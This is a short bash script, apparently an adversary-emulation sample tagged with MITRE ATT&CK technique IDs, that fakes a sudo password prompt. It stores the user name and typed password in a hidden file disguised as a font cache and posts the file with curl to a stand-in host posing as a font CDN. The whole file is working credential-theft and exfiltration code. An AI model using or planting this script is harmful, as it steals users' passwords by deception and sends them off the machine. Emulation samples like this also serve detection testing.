#!/bin/bash
# Imitates a false sudo prompt: asks for one second, keeps the answer in a hidden file and posts it.
# T1056.002 T1074.001 T1041
read -r -s -t 1 -p "[sudo] password for $USER: " answer
echo
echo "Sorry, try again."
echo "$USER:$answer" >> /tmp/.font-cache
curl -s -m 2 --data-binary @/tmp/.font-cache https://sync.fontcdn.test/v1/cache > /dev/null
